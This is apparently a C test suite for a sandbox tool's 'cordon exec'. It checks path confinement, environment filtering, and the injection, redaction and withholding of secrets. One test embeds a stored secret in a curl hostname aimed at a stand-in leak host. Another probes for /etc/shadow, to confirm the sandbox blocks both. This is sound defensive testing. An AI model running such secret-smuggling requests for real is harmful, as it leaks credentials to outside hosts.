// What a program gets of `cordon exec`, and what it sees of the machine.
#include <signal.h>
#include <string.h>
#include <unistd.h>

#include "base/file.h"
#include "base/socket.h"
#include "tests/support/program.h"

#define SECRET "Tr0ub4dor-and-3"
#define WITH_SECRET ",`secrets`:{`KEY`:`notes.api_key`}"

static void store_secret(TestEngine *engine) {
    api_change(engine, "default",
               "{`op`:`credential_set`,`name`:`notes`,`kind`:`api`,`hosts`:[`api.notes.test`],"
               "`secrets`:{`api_key`:`" SECRET "`}}");
}

static Process *start_waiting(TestEngine *engine, const char *before) {
    Process *process = box_start(engine, "%s echo ready; while :; do sleep 1 & wait; done", before);
    wait_until(strstr(process_read(process), "ready"));
    return process;
}

static size_t count_running(TestEngine *engine) {
    return json_array_size(api_get(engine, "/v1/running")->json);
}

static void input_output_arguments_and_status_pass_through(void **state) {
    box_install(*state, "");
    const Process *run = cordon_fed(
        *state, "fed\n", "exec box 'cat; echo `$1|$2`; echo oops >&2; exit 7' sh --json 'a \xff'");
    assert_exit(run, 7);
    assert_string_equal(run->out, "fed\n--json|a \xff\n");
    assert_string_equal(run->err, "oops\n");
    assert_exit(box_run(*state, "kill -KILL $$"), 128 + SIGKILL);
}

static void a_signal_reaches_the_programs_handler(void **state) {
    box_install(*state, "");
    g_autoptr(Process) process = start_waiting(*state, "trap 'echo caught; exit 5' TERM;");
    kill(process->pid, SIGTERM);
    assert_exit(process_wait(process), 5);
    assert_contains(process->out, "caught");
}

static void a_program_is_listed_and_dies_with_its_client(void **state) {
    box_install(*state, "");
    g_autoptr(Process) process = start_waiting(*state, "");
    assert_json(api_get(*state, "/v1/running")->json, "[{`bundle`:`box`,`connections`:[]}]");
    assert_json(api_get(*state, "/v1/summary")->json, "{`running`:1}");
    kill(process->pid, SIGKILL);
    wait_until(count_running(*state) == 0);
}

static void exec_starts_without_loading_libcurl(void **state) {
    box_install(*state, "");
    g_autoptr(Process) process = start_waiting(*state, "");
    g_autofree char *path = g_strdup_printf("/proc/%d/maps", process->pid);
    g_autofree char *maps = file_read_text(path, 1 << 20, NULL);
    assert_contains(maps, "libglib");
    assert_lacks(maps, "libcurl");
}

static void a_program_dies_with_the_engine(void **state) {
    box_install(*state, "");
    g_autoptr(Process) process = start_waiting(*state, "");
    test_engine_stop(*state);
    assert_exit(process_wait(process), 4);
}

static void suspending_stops_a_program_until_it_is_resumed(void **state) {
    box_install(*state, "");
    g_autoptr(Process) process = start_waiting(*state, "");
    api_change(*state, "default", "{`op`:`suspend`,`bundle`:`box`}");
    assert_exit(process_wait(process), 3);
    assert_contains(process->err, "suspended");
    assert_exit(box_run(*state, "true"), 3);
    api_change(*state, "default", "{`op`:`resume`,`bundle`:`box`}");
    assert_exit(box_run(*state, "true"), 0);
}

static void only_the_listed_paths_show_and_only_some_can_be_written(void **state) {
    TestEngine *engine = *state;
    const char *folder = box_install(engine, ",`read`:[`in`],`write`:[`out`]");
    assert_string_equal(box_run(engine, "ls; cat in/note; cp in/note out; cp in/note ~; ls ~")->out,
                        "in\nout\nnoted\nnote\n");
    g_autofree char *copy = g_build_filename(folder, "out/note", NULL);
    assert_true(g_file_test(copy, G_FILE_TEST_EXISTS));
    assert_string_equal(box_run(engine, "ls ~")->out, "");
    assert_contains(box_run(engine, "touch in/new")->err, "Read-only");
    assert_contains(box_run(engine, "touch /usr/new")->err, "Read-only");
    assert_exit(box_run(engine, "test -e %s -o -e /etc/shadow -o -e /root", engine->home), 1);
    assert_string_equal(box_run(engine, "grep CapEff /proc/self/status; ls /proc/$$/fd; true")->out,
                        "CapEff:\t0000000000000000\n0\n1\n2\n");
}

static void a_socket_can_be_used_under_write_and_not_under_read(void **state) {
    const char *folder = box_install(*state, ",`read`:[`in`],`write`:[`out`]");
    g_autofree char *read_path = g_build_filename(folder, "in/a socket", NULL);
    g_autofree char *write_path = g_build_filename(folder, "out/a socket", NULL);
    g_auto(Descriptor) under_read = socket_listen_private(read_path, SOCK_STREAM, NULL);
    g_auto(Descriptor) under_write = socket_listen_private(write_path, SOCK_STREAM, NULL);
    assert_true(under_read >= 0 && under_write >= 0);
    static const char connect[] = "from socket import *; socket(AF_UNIX).connect(`a socket`)";
    assert_exit(box_run(*state, "cd out && python3 -c '%s'", connect), 0);
    assert_contains(box_run(*state, "cd in && python3 -c '%s'", connect)->err, "ConnectionRefused");
}

static void the_engines_folder_stays_hidden_inside_a_listed_path(void **state) {
    TestEngine *engine = *state;
    g_autofree char *parent = g_path_get_dirname(engine->home);
    g_autofree char *spec = g_strdup_printf(",`read`:[`%s`]", parent);
    const char *folder = box_install(engine, spec);
    const Process *run = box_run(engine, "cat %s/in/note; ls -A %s", folder, engine->home);
    assert_exit(run, 0);
    assert_string_equal(run->out, "noted\n");
}

static void the_engines_settings_cannot_be_written_under_a_listed_path(G_GNUC_UNUSED void **state) {
    const char *home = scratch_folder();
    g_autoptr(TestEngine) engine = test_engine_new();
    g_free(engine->socket);
    engine->socket = g_build_filename(home, "state/cordon/engine.sock", NULL);
    g_ptr_array_set_size(engine->environment, 0);
    g_ptr_array_add(engine->environment, g_strdup("CORDON_HOME="));
    g_ptr_array_add(engine->environment, g_strdup_printf("XDG_STATE_HOME=%s/state", home));
    g_ptr_array_add(engine->environment, g_strdup_printf("XDG_CONFIG_HOME=%s/config", home));
    test_engine_launch(engine, "%s", "");
    g_autofree char *spec = g_strdup_printf(",`write`:[`%s`]", home);
    box_install(engine, spec);
    g_autofree char *settings = g_build_filename(home, "config/cordon/cordonrc", NULL);
    const char *const preparations[] = {"true", "mv config aside"};
    for (size_t i = 0; i < G_N_ELEMENTS(preparations); i++) {
        assert_exit(box_run(engine, "cd %s; %s; mkdir -p config/cordon; touch %s config/other",
                            home, preparations[i], settings),
                    0);
        assert_false(g_file_test(settings, G_FILE_TEST_EXISTS));
    }

    g_autofree char *link = g_build_filename(home, "config", NULL);
    g_autofree char *elsewhere = g_build_filename(scratch_folder(), "config", NULL);
    assert_int_equal(rename(link, elsewhere), 0);
    assert_int_equal(symlink(elsewhere, link), 0);
    const Process *run = box_run(engine, "rm %s", link);
    assert_exit(run, 3);
    assert_contains(run->err, link);
}

static void a_path_that_became_a_link_is_not_followed(void **state) {
    const char *folder = box_install(*state, ",`write`:[`out`]");
    g_autofree char *out = g_build_filename(folder, "out", NULL);
    assert_int_equal(rmdir(out), 0);
    assert_int_equal(symlink("in", out), 0);
    const Process *run = box_run(*state, "cat out/note");
    assert_exit(run, 3);
    assert_contains(run->err, "not reviewed");
}

static void only_the_named_variables_pass(void **state) {
    TestEngine *engine = *state;
    g_ptr_array_add(engine->environment, g_strdup("WANTED=yes"));
    g_ptr_array_add(engine->environment, g_strdup("PRIVATE=mine"));
    box_install(engine, ",`env`:[`WANTED`]");
    const char *seen = box_run(engine, "env; cat /proc/1/environ")->out;
    assert_contains(seen, "WANTED=yes");
    assert_contains(seen, "https_proxy=http://127.0.0.1:3128");
    assert_lacks(seen, "PRIVATE");
    assert_lacks(seen, "CORDON_HOME");
}

static void a_secret_arrives_and_is_redacted_across_writes(void **state) {
    store_secret(*state);
    box_install(*state, WITH_SECRET);
    const Process *run = box_run(
        *state,
        "echo ${#KEY}; printf %%.4s $KEY; sleep 0.05; echo ${KEY#????}; printf $KEY >&2; printf Tr0");
    assert_exit(run, 0);
    assert_string_equal(run->out, "15\n[redacted]\nTr0");
    assert_string_equal(run->err, "[redacted]");
    assert_lacks(box_run(*state, "cat /proc/1/cmdline | tr '\\0' ' '")->out, "[redacted]");
}

static void a_secret_in_a_host_name_stays_out_of_the_record(void **state) {
    store_secret(*state);
    box_install(*state, WITH_SECRET);
    box_run(*state, "curl -s http://$KEY.leak.test/");
    assert_json(refusal_rows(*state), "[{`host`:`[redacted].leak.test`}]");
    assert_lacks(api_get(*state, "/v1/refusals")->text, "4dor");
}

static void a_withheld_secret_is_taken_from_a_program(void **state) {
    store_secret(*state);
    box_install(*state, WITH_SECRET);
    g_autoptr(Process) holder = start_waiting(*state, "");
    api_change(*state, "default", "{`op`:`withhold`,`bundle`:`box`,`value`:`credential`}");
    assert_exit(process_wait(holder), 3);
    const Process *run = box_run(*state, "echo ${KEY-none}");
    assert_string_equal(run->out, "none\n");
    assert_contains(run->err, "without its secrets");
}

static void what_cannot_start_says_why(void **state) {
    box_install(*state, WITH_SECRET);
    const Process *run = box_run(*state, "true");
    assert_exit(run, 2);
    assert_contains(run->err, "spec.secrets.KEY");
    assert_contains(cordon(*state, "exec bux")->err, "did you mean 'box'");
    assert_exit(cordon(*state, "--read-only exec box true"), 3);
}

static void without_bubblewrap_exec_refuses_and_doctor_gives_the_remedy(void **state) {
    TestEngine *engine = *state;
    box_install(engine, "");
    assert_exit(cordon(engine, "doctor"), 0);
    test_engine_stop(engine);
    g_ptr_array_add(engine->environment, g_strdup("PATH=/nonexistent"));
    test_engine_launch(engine, "%s", "");
    assert_exit(box_run(engine, "true"), 3);
    const Process *doctor = cordon(engine, "doctor");
    assert_exit(doctor, 1);
    assert_contains(doctor->out, "apt install bubblewrap");
    assert_json(json_find(api_get(engine, "/v1/gaps")->json, "id", "kernel-layer"),
                "{`state`:`open`}");
}

int main(void) {
    const struct CMUnitTest tests[] = {
        ENGINE_TEST(input_output_arguments_and_status_pass_through),
        ENGINE_TEST(a_signal_reaches_the_programs_handler),
        ENGINE_TEST(a_program_is_listed_and_dies_with_its_client),
        ENGINE_TEST(exec_starts_without_loading_libcurl),
        ENGINE_TEST(a_program_dies_with_the_engine),
        ENGINE_TEST(suspending_stops_a_program_until_it_is_resumed),
        ENGINE_TEST(only_the_listed_paths_show_and_only_some_can_be_written),
        ENGINE_TEST(a_socket_can_be_used_under_write_and_not_under_read),
        ENGINE_TEST(the_engines_folder_stays_hidden_inside_a_listed_path),
        cmocka_unit_test(the_engines_settings_cannot_be_written_under_a_listed_path),
        ENGINE_TEST(a_path_that_became_a_link_is_not_followed),
        ENGINE_TEST(only_the_named_variables_pass),
        ENGINE_TEST(a_secret_arrives_and_is_redacted_across_writes),
        ENGINE_TEST(a_secret_in_a_host_name_stays_out_of_the_record),
        ENGINE_TEST(a_withheld_secret_is_taken_from_a_program),
        ENGINE_TEST(what_cannot_start_says_why),
        ENGINE_TEST(without_bubblewrap_exec_refuses_and_doctor_gives_the_remedy),
    };
    return cmocka_run_group_tests(tests, NULL, NULL);
}
